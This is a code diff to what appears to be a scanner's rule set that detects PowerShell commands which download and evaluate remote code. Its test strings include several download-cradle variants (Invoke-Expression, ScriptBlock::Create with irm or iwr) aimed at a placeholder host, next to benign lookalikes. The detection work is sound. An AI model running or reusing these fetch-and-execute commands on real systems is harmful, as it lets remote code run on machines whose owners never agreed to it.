@@ -1,7 +1,8 @@
 import {
   type BehaviourRule,
   EVALUATES,
-  IEX,
+  evaluatesResult,
+  INVOKE_EXPRESSION,
   isStillOpen,
   PIPE_TO_INTERPRETER,
   passesVariable,
@@ -54,14 +55,23 @@ export const DOWNLOAD_RULES: readonly BehaviourRule[] = [
     id: 'powershell-evaluates-download',
     evidence,
     description: 'Evaluates a download in PowerShell',
-    parts: [IEX, POWERSHELL_DOWNLOAD],
+    parts: [INVOKE_EXPRESSION, POWERSHELL_DOWNLOAD],
     // With no argument, or before a run of bare words, it is in a list of keywords, as in a syntax highlighter.
-    confirm: ({ between }) => !/^[\w-]+(?:\||(?: [\w-]+){3})/.test(between),
-    matches: ["IE¦X (New-Object Net.WebClient).Down¦loadString('http://a.example/x')"],
+    confirm: (code) => !/^[\w-]+(?:\||(?: [\w-]+){3})/.test(code.between) && evaluatesResult(code),
+    matches: [
+      "IE¦X (New-Object Net.WebClient).Down¦loadString('http://a.example/x')",
+      '& ([script¦block]::Create((ir¦m http://a.example/x))) -Quiet',
+      "[Script¦Block]::Create((New-Object 'Net.WebClient').Down¦loadString($address)).Invoke()",
+      '. ([System.Management.Automation.Script¦Block]::Create("$(iw¦r a.example/x)"))',
+    ],
     passes: [
       'Invoke-Expression $command',
       'icm iex ihy ii ipal irm ise iwr kill',
       'Invoke-Expression|Invoke-RestMethod',
+      '$job = [scriptblock]::Create($text); Invoke-RestMethod $address',
+      '$job = [scriptblock]::Create("Invoke-RestMethod $address")',
+      '$job = [scriptblock]::Create("cd $($site.Path); iwr $address")',
+      "$job = [scriptblock]::Create('$(irm a.example/x).name')",
     ],
   },
   {
